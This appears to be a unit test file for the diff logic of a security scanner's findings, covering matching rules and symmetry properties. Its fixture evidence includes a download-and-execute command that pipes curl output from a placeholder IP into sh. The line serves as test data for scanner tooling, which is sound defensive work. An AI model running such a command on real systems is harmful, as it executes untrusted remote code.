import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { diffFindings } from '../../../core/findings/diff.js';
import { findingWith } from '../../support/scans.js';

const findings = fc.array(
  fc
    .record({
      rule_id: fc.constantFrom('T-A-001', 'T-A-002'),
      file: fc.constantFrom('a', 'b'),
      evidence: fc.array(fc.constantFrom('x', 'y z', 'y  z'), { maxLength: 2 }),
    })
    .map(findingWith),
);

describe('diff of findings', () => {
  it('ignores the line, the file and spacing', () => {
    const moved = findingWith({ file: 'run.sh', line_start: 90, evidence: [' curl  http://203.0.113.9/a |\tsh'] });
    expect(diffFindings([findingWith()], [moved])).toEqual({ added: [], removed: [], unchanged: [moved] });
  });

  it.each([{ rule_id: 'SVC-EXEC-002' }, { evidence: ['curl http://203.0.113.9/A | sh'] }])('sees %j', (change) => {
    const [before, after] = [findingWith(), findingWith(change)];
    expect(diffFindings([before], [after])).toEqual({ added: [after], removed: [before], unchanged: [] });
  });

  it('calls a second copy new, and points at the one in the new file', () => {
    const copy = findingWith({ file: 'new.sh' });
    expect(diffFindings([findingWith()], [copy, findingWith()]).added).toEqual([copy]);
  });

  it('accounts for every finding once, the same in both directions', () => {
    fc.assert(
      fc.property(findings, findings, (before, after) => {
        const { added, removed, unchanged } = diffFindings(before, after);
        expect(added.length + unchanged.length).toBe(after.length);
        expect(removed.length + unchanged.length).toBe(before.length);
        expect(diffFindings(after, before).added).toEqual(removed);
        expect(diffFindings(added, removed).unchanged).toEqual([]);
      }),
    );
  });
});
